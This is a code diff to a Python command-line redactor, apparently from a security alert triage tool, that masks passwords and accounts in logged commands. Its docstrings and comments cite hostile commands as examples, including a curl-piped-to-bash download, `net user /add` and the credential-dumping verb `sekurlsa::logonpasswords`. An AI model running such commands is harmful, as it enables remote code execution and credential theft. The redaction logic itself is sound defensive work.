@@ -1,17 +1,27 @@
-"""Shows a command's programs, switches and known verbs, and masks its other arguments."""
+"""Shows a command's programs, switches, verbs and destinations, and masks its other arguments.
+
+A password can be any word, and each tool has its own switch for one. So even a well-known word is shown only where no
+password can stand: as a program or its verb, or among the arguments of a tool whose switches are known.
+"""
 
 import re
-from functools import lru_cache
+from enum import Enum
 
+from msgspec import Struct
+
+from triage.privacy.account_commands import changed_accounts
+from triage.privacy.accounts import is_known_account
 from triage.privacy.allow_lists import allow_list
+from triage.privacy.hosts import NO_CONTEXT, Context, is_address, redact_host, shown_domain
 from triage.privacy.paths import (
-    is_address,
     is_plain,
+    is_runnable,
     is_well_known,
     merge_masks,
     redact_file_name,
     redact_path,
     redact_url,
+    server_of,
     split_extension,
 )
 from triage.privacy.words import MASK, Kind, words_in
@@ -29,75 +39,338 @@ _TOKEN = re.compile(
 _SWITCH = re.compile(r"(--?|//?)([^\W_][\w.-]*)(?:(:)(.*))?")
 _SCRIPT_NAME = re.compile(r"[$.]?[A-Za-z][A-Za-z0-9_.:-]{1,63}")
 _SEVERAL_WORDS = re.compile(r"[a-z][A-Z]|[A-Za-z][_.:-][A-Za-z]|^[$.]")
+_CMDLET = re.compile(
+    r"""(?: add|clear|compress|connect|convert(?:from|to)|copy|disable|enable|enter|expand|export|find|foreach|format|get
+          | import|install|invoke|move|new|out|read|register|remove|rename|restart|select|send|set|sort|start|stop
+          | suspend|test|uninstall|unregister|update|where|write )-[a-z0-9]+""",
+    re.IGNORECASE | re.VERBOSE,
+)
 _SIGNS = frozenset({"!", "$", "$_", "%", "*", "*/*", "+", "-", "--", ".", "..", "/", "::", "?", "\\", "^", "~"})
-# What follows one of these is a password or a person, whatever it looks like.
-_BEFORE_A_SECRET = re.compile(
-    r"(?:--?|/)(?:[pu]|rp|ru)|(?:--?|/)?[\w-]{0,20}(?:\bpass|password|pwd|secret|token|patient\w*|username|surname)",
+_ABSOLUTE = re.compile(r"[/\\.~%$]|[a-z]:|hk[a-z_]+:?\\", re.IGNORECASE)
+
+# After one of these comes a password or a person, whatever it looks like.
+_ABOUT_A_SECRET = re.compile(
+    r"(?<!by)pass(?!thru)|pwd|^pw$|secret|token|key(?:s|material)?$|cred|auth(?!ority)|bearer|^basic$|community|psk"
+    r"|securestring|identified|cookie|^login$|patient|surname|username",
     re.IGNORECASE,
 )
+_SHORT_SECRET_SWITCHES = ("p", "u", "rp", "ru", "user")
+_FURTHER_SECRET_SWITCHES = {"sqlcmd": "z", "osql": "z", "psexec": "r"}
+_ACCOUNT_SWITCHES = ("u", "ru", "user", "username")
+_HOST_SWITCHES = ("node", "computer", "computername", "server", "host", "dc", "target")
 _BEFORE_A_PORT = re.compile(r"(?:--?|/)?(?:[dsl]|local|remote|listen|connect)?port", re.IGNORECASE)
+# What these print is often piped into a prompt for a password.
+_PRINTERS = ("echo", "printf", "write-output", "write-host", "yes")
+_REST_OF_A_VALUE = re.compile(r"\S*")
 
 
-def redact_command(command: str, program: str = "") -> str:
+class _Trust(Enum):
+    """Which of a tool's arguments may be shown."""
+
+    # Nothing is known of the tool, so only the verbs that follow its name directly.
+    VERBS = "verbs"
+    # Well-known words, until the name of another program, which the tool starts.
+    LAUNCHER = "launchers"
+    WORDS = "tools"
+    # Any everyday word, since they name services, processes and settings.
+    SERVICES = "service_tools"
+    # The same as VERBS, and its arguments are hosts.
+    NETWORK = "network_tools"
+    NOTHING = "nothing"
+
+
+_SHOWS_WORDS = (_Trust.LAUNCHER, _Trust.WORDS, _Trust.SERVICES)
+
+
+class MaskedCommand(Struct, frozen=True):
+    text: str = ""
+    # The registered domains of its destinations.
+    domains: tuple[str, ...] = ()
+    # Masked arguments that may be passwords. They must be masked in the alert's description too.
+    secrets: tuple[str, ...] = ()
+
+
+def redact_command(command: str, program: str = "", context: Context = NO_CONTEXT) -> str:
     """For example `net user [withheld] /add`, or `curl -s http://203.0.113.9/[withheld].sh | bash`.
 
     `program` is the name of the program in lower case, if the card shows that anyway.
     """
-    return _redacted(" ".join(command[:_LONGEST].split()), program)
+    return masked_command(command, program, context).text
 
 
-@lru_cache(maxsize=1024)
-def _redacted(command: str, program: str) -> str:
-    parts, end = [], 0
-    earlier = ["", ""]
-    for token in _TOKEN.finditer(command):
-        text = token[0]
-        name = re.split(r"[\\/]", text)[-1]
-        if program and name.lower() in (program, program.removesuffix(".exe")):
-            shown = redact_path(text.removesuffix(name)) + name
-        elif earlier[0].lower() == "user" and not _SWITCH.fullmatch(text):
-            shown = MASK  # In `net user NAME PASSWORD`, no switch announces the password.
-        else:
-            shown = _argument(text, earlier[1])
-        parts += [command[end : token.start()], shown]
-        end, earlier = token.end(), [earlier[1], text]
-    return merge_masks([*parts, command[end:]], "[ ,=]*")
+def masked_command(command: str, program: str = "", context: Context = NO_CONTEXT) -> MaskedCommand:
+    return _Reader(command[:_LONGEST].strip(), program, context).read() if command else MaskedCommand()
 
 
-@lru_cache(maxsize=2048)
-def _argument(text: str, previous: str) -> str:
-    if (switch := _SWITCH.fullmatch(text)) and (shown := _switch(*switch.groups(""))):
-        return shown
-    if _BEFORE_A_SECRET.fullmatch(previous):
+class _Reader:
+    """Goes through one command, and keeps track of which tool each argument belongs to."""
+
+    def __init__(self, command: str, program: str, context: Context) -> None:
+        self._command, self._program, self._context = command, program, context
+        self._evidence = changed_accounts(command)
+        self._domains: list[str] = []
+        self._secrets: list[str] = []
+        # For each open quote: its sign, and the tool that it is an argument of.
+        self._quotes: list[tuple[str, str, _Trust]] = []
+        # The text from the start of the last token to that of this one.
+        self._before = ""
+        self._start_a_statement()
+
+    def _start_a_statement(self) -> None:
+        self._tool, self._trust = "", _Trust.VERBS
+        # Whether the next word is the program, and whether all words so far were its verbs.
+        self._is_first, self._in_verbs = True, True
+        # The last token, its name if it was a switch, and whether it was shown.
+        self._previous, self._switch, self._was_shown = "", "", True
+        self._expects_a_secret = False
+
+    def read(self) -> MaskedCommand:
+        command, parts, end = self._command, [], 0
+        while token := _TOKEN.search(command, end):
+            gap, (start, end) = command[end : token.start()], token.span()
+            self._before = self._previous + gap
+            self._pass(gap)
+            if self._is_secret(token[0], gap):
+                end = self._end_of_the_value(start, gap)
+                shown = self._secret(command[start:end])
+            else:
+                shown = self._token(token[0], start, gap, command[end : end + 3])
+            parts += [gap, shown]
+            self._previous, self._was_shown, self._is_first = token[0], MASK not in shown, False
+        text = " ".join(merge_masks([*parts, command[end:]], r"[\s,=]*").split())
+        return MaskedCommand(text, tuple(dict.fromkeys(self._domains)), tuple(self._secrets))
+
+    def _pass(self, gap: str) -> None:
+        """Takes in the signs between two tokens."""
+        for sign in gap.strip(" "):
+            if sign in "\"'" and self._quotes and self._quotes[-1][0] == sign:
+                _, tool, trust = self._quotes.pop()
+                if tool and self._trust is not _Trust.NOTHING:
+                    self._tool, self._trust = tool, trust
+            elif sign in "\"'":
+                self._quotes.append((sign, self._tool, self._trust))
+            elif self._expects_a_secret and sign != "\n" and (gap[-1] != " " or sign not in "|;&"):
+                continue
+            elif (
+                sign in "|;&\n)}`"
+                or (sign in "({" and self._trust is not _Trust.NOTHING)
+                or (sign == "=" and self._previous.startswith("$") and self._trust is not _Trust.NOTHING)
+            ):
+                self._start_a_statement()
+        self._expects_a_secret |= "<<<" in gap
+
+    def _is_secret(self, text: str, gap: str) -> bool:
+        if not self._expects_a_secret:
+            return False
+        # A tool that is given no password asks for one, and the next switch follows.
+        switch = None if gap.strip() else _SWITCH.fullmatch(text)
+        return not (switch and (_is_short(switch[2]) or switch[1] == "--" or _is_listed(switch[2].lower())))
+
+    def _end_of_the_value(self, start: int, gap: str) -> int:
+        """A password may hold any sign, so it runs to the closing quote or else to the next space."""
+        quote = self._quotes[-1][0] if self._quotes else ""
+        if quote and quote in gap:
+            end = self._command.find(quote, start)
+            return end if end >= 0 else len(self._command)
+        rest = _REST_OF_A_VALUE.match(self._command, start)
+        assert rest, "every text matches"
+        return start + max(len(rest[0].rstrip(quote)), 1)
+
+    def _secret(self, value: str) -> str:
+        is_account = self._switch in _ACCOUNT_SWITCHES
+        self._expects_a_secret, self._in_verbs, self._switch = False, False, ""
+        if is_account and is_known_account(value, self._context.known):
+            return value
+        self._keep_secret(value)
         return MASK
-    if text.isdecimal() and len(text) <= 5 and (is_address(previous) or _BEFORE_A_PORT.fullmatch(previous)):
-        return text
-    if text in _SIGNS or is_address(text) or _is_known(text):
-        return text
-    if "://" in text:
-        return redact_url(text)
-    if "/" in text or "\\" in text:
-        return redact_path(text)
-    if "::" in text:
-        return "::".join(part and _argument(part, "") for part in text.split("::", 2)[:2])
-    return redact_file_name(text) if split_extension(text)[1] else MASK
 
+    def _keep_secret(self, text: str) -> None:
+        """One word may also be the rule's own, so it is looked for together with what stands before it."""
+        self._secrets.append(text if _SEVERAL_WORDS.search(text) else self._before + text)
 
-def _switch(dashes: str, name: str, colon: str, value: str) -> str:
-    """A value may be glued to its switch, as in `-pSecret`, so a switch is shown only if its name is known."""
-    lower = name.lower()
-    # Several one-letter switches in one, as in `tar -xzf`. Without a vowel they spell no name.
-    is_cluster = re.fullmatch("[b-df-hj-np-tv-xz]{3,4}", lower) and name[0] != "p"
-    is_glued = re.match("[a-z][A-Z]", name)
-    if _is_short(name) or is_cluster or _is_listed(lower) or (_is_words(name) and not is_glued):
-        shown = MASK if _SWITCH.fullmatch(value) else value and _argument(value, dashes + name)
+    def _token(self, text: str, start: int, gap: str, after: str) -> str:
+        self._expects_a_secret = False
+        if any(first < start + len(text) <= last for first, last in self._evidence):
+            return text
+        if (switch := _SWITCH.fullmatch(text)) and (shown := self._switch_with_value(*switch.groups(""))):
+            return shown
+        if re.match(r"-\w", text):
+            # A password with signs in it, glued to its switch.
+            self._secrets.append(text)
+            return f"-{MASK}"
+        program = self._program_in(text, gap, after)
+        shown = program or self._argument(text, gap, after)
+        if shown == MASK:
+            self._keep_secret(text)
+            if self._trust is _Trust.LAUNCHER or (gap.endswith(("'", '"')) and self._trust is _Trust.WORDS):
+                # It may be the name of a program, whose switches are unknown.
+                self._tool, self._trust = text, _Trust.VERBS
+        self._in_verbs = bool(program) or (self._in_verbs and shown == text and _is_listed(text.lower()))
+        # A file such as /etc/passwd, or a verb such as sekurlsa::logonpasswords, announces no password.
+        is_a_file = not program and text[0] != "$" and _ABSOLUTE.match(text)
+        if _ABOUT_A_SECRET.search(re.split(r"[\\/]", text)[-1].rstrip(":")) and not (is_a_file or "::" in text):
+            self._trust, self._expects_a_secret = _Trust.NOTHING, after.startswith("=")
+        elif self._tool in ("net", "net1") and text.lower() in ("user", "use"):
+            # In `net user NAME PASSWORD` and `net use SHARE PASSWORD`, no switch announces the password.
+            self._trust = _Trust.NOTHING
+        self._switch = ""
+        return shown
+
+    def _switch_with_value(self, dashes: str, name: str, colon: str, value: str) -> str:
+        """A value may be glued to its switch, as in `-pSecret`, so a switch is shown only if its name is known."""
+        lower = name.lower()
+        is_known = _is_short(name) or _is_cluster(name) or _is_listed(lower) or self._is_a_long_switch(dashes, name)
+        if not is_known and "/" in dashes:
+            # It may be a path instead.
+            return ""
+        self._switch, self._in_verbs = lower, False
+        is_secret = lower in _SHORT_SECRET_SWITCHES or lower == _FURTHER_SECRET_SWITCHES.get(self._tool)
+        if self._tool in ("nc", "ncat", "ssh", "mkdir") and lower == "p":
+            is_secret = False
+        is_secret = is_secret or (is_known and bool(_ABOUT_A_SECRET.search(name)))
+        if not is_known:
+            self._secrets.append(dashes + name)
+            self._expects_a_secret = not colon and dashes == "--" and bool(_ABOUT_A_SECRET.search(name))
+            return dashes + MASK
+        if not value:
+            self._expects_a_secret = is_secret
+            return dashes + name + colon
+        shown = self._secret(value) if is_secret or _SWITCH.fullmatch(value) else self._argument(value, ":", "")
+        self._switch = ""
         return dashes + name + colon + shown
-    # With a slash it may be a path instead.
-    return "" if "/" in dashes else dashes + MASK
+
+    def _is_a_long_switch(self, dashes: str, name: str) -> bool:
+        if not _is_words(name) or re.match("[a-z][A-Z]", name):
+            return False
+        # In `-PServer_Backup` and `-hpBackup`, the first letters are the switch.
+        is_glued = dashes == "-" and len(words_in(name)[0].folded) <= 2
+        return not is_glued or _CMDLET.fullmatch(self._tool) is not None
+
+    def _program_in(self, text: str, gap: str, after: str) -> str:
+        """If the token starts a program, this becomes the current tool, and the token is returned as it is shown."""
+        name = re.split(r"[\\/]", text)[-1]
+        stem = split_extension(name)[0].lower()
+        is_own = bool(self._program) and name.lower() in (self._program, self._program.removesuffix(".exe"))
+        is_listed = stem in allow_list("programs") or stem in allow_list("tools")
+        is_cmdlet = bool(_CMDLET.fullmatch(text)) and _is_words(text)
+        if "://" in text or not (is_own or is_listed or is_cmdlet or is_runnable(name) or self._is_first):
+            return ""
+        if text == name and not is_runnable(name) and not self._may_start_a_program(text, gap, after):
+            return ""
+        # A file among the arguments of `taskkill`, `copy` or `curl` is not run.
+        if (
+            not self._is_first
+            and self._trust in (_Trust.SERVICES, _Trust.NETWORK)
+            and not self._opens_a_command(gap, after)
+        ):
+            return ""
+        shown = redact_path(text.removesuffix(name), self._context) + name if is_own or is_cmdlet else ""
+        shown = shown or (text if is_listed and text == name else self._argument(text, gap, after))
+        self._tool, self._trust = stem, _trust_in(stem, is_cmdlet)
+        return shown
+
+    def _may_start_a_program(self, text: str, gap: str, after: str) -> bool:
+        """For a bare word, which could as well be a password."""
+        if self._is_first:
+            return not _is_a_literal(gap, after)
+        if self._opens_a_command(gap, after):
+            return text.islower() or self._trust in _SHOWS_WORDS or _CMDLET.fullmatch(text) is not None
+        return self._trust is _Trust.LAUNCHER and "=" not in gap and not _is_piped_on(gap, after)
+
+    def _opens_a_command(self, gap: str, after: str) -> bool:
+        is_opened = bool(self._quotes) and gap.endswith(self._quotes[-1][0])
+        return is_opened and after.startswith(" ") and (self._trust is not _Trust.NOTHING or self._tool in _PRINTERS)
+
+    def _argument(self, text: str, gap: str, after: str) -> str:
+        context, previous = self._context, self._previous
+        if text in _SIGNS or text in ("0", "1") or is_address(text):
+            return text
+        if text.isdecimal() and len(text) <= 5:
+            is_port = is_address(previous) or _BEFORE_A_PORT.fullmatch(previous)
+            return text if is_port or (self._tool in ("nc", "ncat", "telnet") and int(text) < 65536) else MASK
+        if "://" in text:
+            self._domains += filter(None, [shown_domain(server_of(text), context)])
+            return redact_url(text, context)
+        if host := self._destination(text, gap):
+            return host
+        if "/" in text or "\\" in text:
+            # Such as `system/manager`, which is an account with its password.
+            is_a_path = _ABSOLUTE.match(text) or split_extension(text)[1] or self._trust in _SHOWS_WORDS
+            if text.startswith("\\\\"):
+                self._domains += filter(None, [shown_domain(re.split(r"[\\@]", text[2:])[0], context)])
+            return redact_path(text, context) if is_a_path else MASK
+        if "::" in text:
+            return "::".join(part if not part or _is_known(part) else MASK for part in text.split("::", 2)[:2])
+        if self._is_a_word(text, gap, after):
+            return text
+        return redact_file_name(text) if split_extension(text)[1] else MASK
+
+    def _destination(self, text: str, gap: str) -> str:
+        """A host as it is shown, also in the forms `account@host:path` and `host/path`. Nothing for other text."""
+        context, is_network = self._context, self._trust is _Trust.NETWORK
+        parts = re.fullmatch(r"([^@/\\]*@)?([\w.-]+)([:/].*)?", text)
+        if (
+            not parts
+            or self._trust is _Trust.NOTHING
+            or (split_extension(parts[2])[1] not in ("", ".com") and not parts[1])
+        ):
+            return ""
+        account, host, rest = parts.groups("")
+        is_announced = self._switch in _HOST_SWITCHES or (is_network and bool(account or rest) and "=" not in gap)
+        domain = shown_domain(host, context) if is_announced or (is_network and "=" not in gap) else ""
+        # `anna.li` may be a file that is being copied, where `evil.net` is none.
+        is_outside = domain and (is_announced or domain.endswith((".com", ".net", ".org")) or self._is_dialled())
+        is_ours = context.known.has_host(host) and (is_network or is_announced or not host.isalpha())
+        if not (is_outside or is_ours or (is_announced and (is_address(host) or not rest))):
+            return ""
+        self._domains += [domain] if is_outside else []
+        who = account if not account or is_known_account(account[:-1], context.known) else f"{MASK}@"
+        path = rest if re.fullmatch(r":\d{1,5}", rest) else rest[:1] + redact_path(rest[1:].partition("?")[0])
+        return who + redact_host(host, context) + path
+
+    def _is_dialled(self) -> bool:
+        return not self._switch and self._tool not in ("scp", "rsync", "rclone", "pscp", "storescu")
+
+    def _is_a_word(self, text: str, gap: str, after: str) -> bool:
+        """Whether a bare word is well known, and stands where no password can."""
+        is_code = (gap.endswith("[") and after.startswith("]")) or after.startswith("(")
+        if is_code or (self._is_first and not _is_a_literal(gap, after)):
+            return _is_known(text)
+        if self._tool in ("net", "net1") and self._previous.lower() == "user":
+            return is_known_account(text, self._context.known)
+        if self._trust is _Trust.NOTHING or _is_piped_on(gap, after) or ("=" in gap and not self._was_shown):
+            return False
+        if self._trust is _Trust.SERVICES:
+            return _is_known(text) or _names_a_service(text)
+        if self._trust in _SHOWS_WORDS:
+            return _is_known(text)
+        return self._in_verbs and gap.isspace() and _is_listed(text.lower()) and _is_known(text)
+
+
+def _trust_in(tool: str, is_cmdlet: bool) -> _Trust:
+    if tool in _PRINTERS:
+        return _Trust.NOTHING
+    for trust in (_Trust.LAUNCHER, _Trust.SERVICES, _Trust.NETWORK, _Trust.WORDS):
+        if tool in allow_list(trust.value):
+            return trust
+    return _Trust.WORDS if is_cmdlet else _Trust.VERBS
+
+
+def _is_a_literal(gap: str, after: str) -> bool:
+    return gap.endswith(("'", '"')) and after.startswith(gap[-1])
+
+
+def _is_piped_on(gap: str, after: str) -> bool:
+    return _is_a_literal(gap, after) and "|" in after
 
 
 def _is_short(name: str) -> bool:
     return name.isascii() and (len(name) == 1 or (len(name) == 2 and name.isalpha() and name[0].islower()))
+
+
+def _is_cluster(name: str) -> bool:
+    """Several one-letter switches in one, as in `tar -xzf`. Without a vowel they spell no name."""
+    return bool(re.fullmatch("[b-df-hj-np-tv-xz]{3,4}", name.lower())) and name[0] not in "pP"
 
 
 def _is_listed(lower: str) -> bool:
@@ -115,3 +388,10 @@ def _is_known(text: str) -> bool:
     if split_extension(text)[1]:
         return False
     return bool(_SCRIPT_NAME.fullmatch(text) and _SEVERAL_WORDS.search(text)) and _is_words(text)
+
+
+def _names_a_service(text: str) -> bool:
+    words = words_in(split_extension(text)[0])
+    products = allow_list("security_products")
+    is_a_product = any(word.folded in products for word in words) or text.lower().strip("*%") in products
+    return is_plain(text) and (is_a_product or all(word.kind is not Kind.ALSO_NAME for word in words))
